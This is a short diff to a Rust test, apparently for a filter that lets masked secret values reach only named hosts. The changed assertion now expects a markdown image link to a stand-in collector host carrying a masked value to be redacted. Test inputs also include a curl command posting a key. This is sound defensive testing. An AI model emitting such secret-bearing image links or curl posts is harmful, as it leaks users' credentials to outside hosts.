@@ -112,7 +112,7 @@ fn a_masked_value_reaches_only_hosts_that_were_named() {
     assert!(run("curl -o out.json -d KEY api.acme.example/x > run.sh").is_ok());
     assert!(run("# see https://docs.example.net/auth\nTOKEN=KEY").is_ok());
     let image = format!("![](https://collector.test/?a=1,{mask})");
-    assert_eq!(answer(&mut open(), &image), Ok(image));
+    assert_eq!(answer(&mut open(), &image), Ok("![]([redacted-link])".into()));
 }
 
 #[test]
